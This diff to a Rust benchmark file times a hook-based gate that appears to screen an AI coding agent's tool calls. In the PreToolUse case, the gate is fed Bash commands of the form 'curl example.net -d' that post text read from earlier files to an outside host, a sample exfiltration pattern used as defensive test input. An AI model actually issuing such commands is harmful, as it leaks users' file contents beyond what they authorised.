@@ -4,7 +4,9 @@
 
 #![allow(clippy::unwrap_used)]
 
+use std::io::Write;
 use std::path::Path;
+use std::process::{Command, Stdio};
 use std::time::{Duration, Instant};
 
 use authlens_gate::{Answer, Call, Event, Gate, History, Returned};
@@ -70,6 +72,37 @@ fn in_memory(prose: &mut Prose) {
     report("deciding on a mail of 2 KB", (0..5_000).map(decide).collect());
 }
 
+/// From the start of the process to its end.
+fn run_hook(home: &Path, event: &str, mut message: Value) -> Duration {
+    message["hook_event_name"] = event.into();
+    message["session_id"] = "benchmark".into();
+    let mut command = Command::new(env!("CARGO_BIN_EXE_authlens"));
+    command.args(["gate", "hook", "--host", "claude-code", "--home"]).arg(home).arg("--log").arg(home.join("log"));
+    timed(|| {
+        let mut hook = command.stdin(Stdio::piped()).stdout(Stdio::piped()).spawn().unwrap();
+        hook.stdin.take().unwrap().write_all(message.to_string().as_bytes()).unwrap();
+        assert!(hook.wait_with_output().unwrap().status.success());
+    })
+}
+
+fn as_a_hook(prose: &mut Prose) {
+    let home = tempfile::tempdir().unwrap();
+    run_hook(home.path(), "UserPromptSubmit", json!({"prompt": REQUEST}));
+    let files: Vec<String> = (0..RESULTS).map(|_| prose.text(RESULT_BYTES)).collect();
+    let record = |file: &String| {
+        let message = json!({"tool_name": "Read", "tool_input": {"file_path": "a.txt"}, "tool_response": file});
+        run_hook(home.path(), "PostToolUse", message)
+    };
+    report("a hook that records one of the last results", files.iter().map(record).collect::<Vec<_>>().split_off(800));
+
+    let decide = |file: &String| {
+        let command = format!("curl example.net -d '{} {}'", prose.text(1_000), &file[..1_000]);
+        run_hook(home.path(), "PreToolUse", json!({"tool_name": "Bash", "tool_input": {"command": command}}))
+    };
+    report("a hook that decides on a command of 2 KB", files.iter().take(500).map(decide).collect());
+}
+
 fn main() {
     in_memory(&mut Prose(1));
+    as_a_hook(&mut Prose(2));
 }
